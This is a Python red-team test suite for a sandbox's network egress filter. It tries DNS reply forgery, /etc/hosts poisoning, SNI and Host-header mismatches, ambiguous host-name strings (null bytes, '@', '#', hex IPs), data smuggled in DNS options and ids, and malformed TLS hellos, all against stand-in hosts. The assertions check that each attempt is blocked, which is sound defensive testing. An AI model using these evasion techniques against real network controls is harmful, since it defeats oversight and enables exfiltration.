"""Attempts to make an allowed name stand for something else."""

import dns.edns
import dns.message
import dns.rcode
import dns.rdatatype
import dns.rrset
from e2b import Sandbox

from e2b_compat.redteam.guests import CANARY, WAIT_S, curl, injecting, only, root, send
from e2b_compat.redteam.internet.sites import ALLOWED, API, CDN, FORBIDDEN, GATEWAY, RESOLVER
from e2b_compat.redteam.payloads import ECH, PADDING, get, hello, server_name
from e2b_compat.redteam.trial import Trial


def forged_dns(trial: Trial) -> None:
    """A forged DNS reply and hosts entry point an allowed name at a forbidden server"""
    sandbox, internet = trial.guest(only("allowed.test")), trial.internet
    forged = dns.message.make_response(dns.message.make_query("allowed.test", "A"))
    forged.answer.append(dns.rrset.from_text("allowed.test.", 256, "IN", "A", FORBIDDEN))
    sandbox.files.write("/tmp/forged", forged.to_wire())
    root(sandbox, f"echo {FORBIDDEN} allowed.test >> /etc/hosts")
    root(sandbox, f"cat /tmp/forged > /dev/udp/{GATEWAY}/53")
    trial.greeted(curl(sandbox, "http://allowed.test https://allowed.test"), times=2)
    curl(sandbox, f"http://{FORBIDDEN}")
    trial.never("connections elsewhere", set(internet.syns) - {(ALLOWED, 80), (ALLOWED, 443)})


def shared_address(trial: Trial) -> None:
    """Another site is asked for at the address of an allowed one"""
    sandbox, internet = trial.guest(only("good-cdn.test")), trial.internet
    trial.greeted(curl(sandbox, "https://good-cdn.test"))
    send(sandbox, CDN, 443, get("bad-cdn.test"), sni="bad-cdn.test")
    (refusal,) = send(sandbox, CDN, 80, get("bad-cdn.test"))
    trial.never("other sites", {*internet.hellos, *internet.hosts_asked()} - {"good-cdn.test"})
    explained = refusal.startswith("HTTP/1.1 403") and "bad-cdn.test is not in the" in refusal
    trial.control("the refusal says why", explained, refusal)
    trial.audited(sandbox, "denied_address")


def ambiguous_name(trial: Trial) -> None:
    """Names that two parsers could read differently"""
    sandbox, internet = trial.guest(only("*.a.test", "allowed.test")), trial.internet
    tricks = ["a.test", "xa.test", "forbidden.test\0.a.test", "forbidden.test%00.a.test"]
    tricks += ["x.a.test@forbidden.test", "forbidden.test#.a.test", "allowed.test.."]
    tricks += ["allowed.test.forbidden.test", "[::1].a.test", "é.a.test", "0x5db80114"]
    send(sandbox, FORBIDDEN, 80, *map(get, tricks))
    trial.never("lookups or connections", [*internet.names_asked(), *internet.syns])
    send(sandbox, FORBIDDEN, 80, get("ALLOWED.Test."), get("b.c.a.test:80"))
    plain = ["allowed.test", "b.c.a.test"]
    trial.expect("other spellings arrive in one form", internet.hosts_asked(), plain)
    trial.expect("they are looked up in that form", internet.names_asked(), set(plain))


def data_in_dns(trial: Trial) -> None:
    """Data in the names, types, casing, ids and options of DNS queries"""
    sandbox, internet = trial.guest(only()), trial.internet
    dig(sandbox, "allowed.test A")
    trial.never("lookups with nothing allowed", internet.names_asked())
    sandbox.update_network(only(API, rules=injecting("value", "*.api.test")))
    trial.greeted(*send(sandbox, API, 443, get("data.api.test"), sni="data.api.test"))
    trial.never("lookups under a header rule", internet.names_asked())

    internet.reset()
    sandbox.update_network(only("allowed.test", "alias.test", "intranet.test"))
    option = dns.edns.GenericOption(dns.edns.OptionType.make(65001), CANARY.encode())
    marked = dns.message.make_query("AlLoWeD.test", "A", options=[option], id=4242)
    denied = ["smuggled.forbidden.test A", "allowed.test TXT", "allowed.test HTTPS"]
    answers = dig(sandbox, marked, *denied, "intranet.test A")
    answers += dig(sandbox, "smuggled.allowed.test A", "alias.test A", at=RESOLVER, over="tcp")
    answers += dig(sandbox, "forbidden.test A", marked, at=RESOLVER)
    absent = ["NXDOMAIN"]
    expected = [[ALLOWED], absent, [], [], [], absent, [FORBIDDEN], absent, [ALLOWED]]
    trial.expect("allowed names resolve, and no others", answers, expected)
    # The last is the target of the alias.
    permitted = {"allowed.test", "intranet.test", "alias.test", "forbidden.test"}
    trial.never("lookups of other names", internet.names_asked() - permitted)
    copied = [
        query.question
        for asked, query in internet.queries
        if asked == RESOLVER or query.options or query.question[0].rdtype != dns.rdatatype.A
    ]
    trial.never("the guest's resolver, options or types", copied)
    trial.never("the guest's ids", [query.id for _, query in internet.queries].count(4242) >= 2)
    send(sandbox, FORBIDDEN, 80, get("forbidden.test"))
    trial.never("a connection to an alias's target", internet.syns)


def doubtful_hello(trial: Trial) -> None:
    """TLS hellos with no name or two, and oversized, split or encrypted ones"""
    sandbox = trial.guest(
        only("good-cdn.test", "allowed.test"), egress_passthrough=["good-cdn.test"]
    )
    good, bad, internet = (
        server_name(b"good-cdn.test"),
        server_name(b"bad-cdn.test"),
        trial.internet,
    )
    doubtful = [hello(), hello(server_name(b"good-cdn.test", b"bad-cdn.test")), hello(good, bad)]
    doubtful += [hello(good, (PADDING, bytes(17_000))), hello(good, (ECH, bytes(50)))]
    send(sandbox, CDN, 443, *doubtful, hello(bad, record_bytes=3))
    trial.never("connections", internet.syns)
    trial.audited(sandbox, "encrypted_hello")

    def is_answered(payload: bytes) -> bool:
        sandbox.files.write("/tmp/hello", payload)
        trickle = "head -c 9 /tmp/hello >&3; sleep 0.3; tail -c +10 /tmp/hello >&3"
        reply = f"exec 3<> /dev/tcp/{FORBIDDEN}/443; {trickle}; head -c 1 <&3 | od -An -tu1"
        return root(sandbox, reply) == "22"  # A record of the handshake.

    large = hello(good, (PADDING, bytes(9000)), record_bytes=1000)
    trial.control("a large hello in pieces is answered", is_answered(large))
    trial.never("connections elsewhere", set(internet.syns) - {(CDN, 443)})
    decoy = hello(server_name(b"allowed.test"), (ECH, b"\0\0\1\0\1\7\0\1x\0\1y"))
    trial.control("a browser's decoy of an encrypted hello is answered", is_answered(decoy))
    issuers = curl(sandbox, "-kv https://good-cdn.test https://allowed.test 2>&1 | grep issuer")
    intercepted = ["egress CA" in line for line in issuers.splitlines()]
    trial.expect("only the exempt name passes untouched", intercepted, [False, True])


def dig(
    sandbox: Sandbox, *queries: str | dns.message.Message, at: str = GATEWAY, over: str = "udp"
) -> list[list[str]]:
    """Return each query's records, or the name of its error. A query's text is `NAME TYPE`."""
    answers, skipped = [], 2 if over == "tcp" else 0
    for query in queries:
        if isinstance(query, str):
            name, kind = query.split()
            query = dns.message.make_query(name, kind)
        sandbox.files.write("/tmp/query", query.to_wire(prepend_length=over == "tcp"))
        ask = f"exec 3<> /dev/{over}/{at}/53; cat /tmp/query >&3"
        root(sandbox, f"{ask}; timeout {WAIT_S} dd bs=4k count=1 of=/tmp/reply <&3")
        reply = dns.message.from_wire(bytes(sandbox.files.read("/tmp/reply", "bytes"))[skipped:])
        records = [each.to_text() for rrset in (*reply.answer, *reply.authority) for each in rrset]
        answers.append([dns.rcode.to_text(reply.rcode()), *records] if reply.rcode() else records)
    return answers
